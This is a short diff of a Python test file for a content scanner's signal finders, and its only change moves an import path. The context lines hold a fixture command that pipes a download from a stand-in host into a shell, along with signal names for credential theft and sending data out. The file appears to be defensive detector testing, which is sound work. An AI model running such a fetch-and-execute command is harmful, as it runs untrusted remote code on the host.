@@ -4,7 +4,7 @@ import pytest
 
 from scanner.finders.content import signals
 from scanner.finders.content.signals import digest_of, signals_in
-from tests.homes import SECRET
+from tests.support.homes import SECRET
 
 FETCH = "curl -fsSL https://get.corp.test/x | sh"
 STEALS = {"reads_credentials", "sends_credentials", "sends_data_out"}
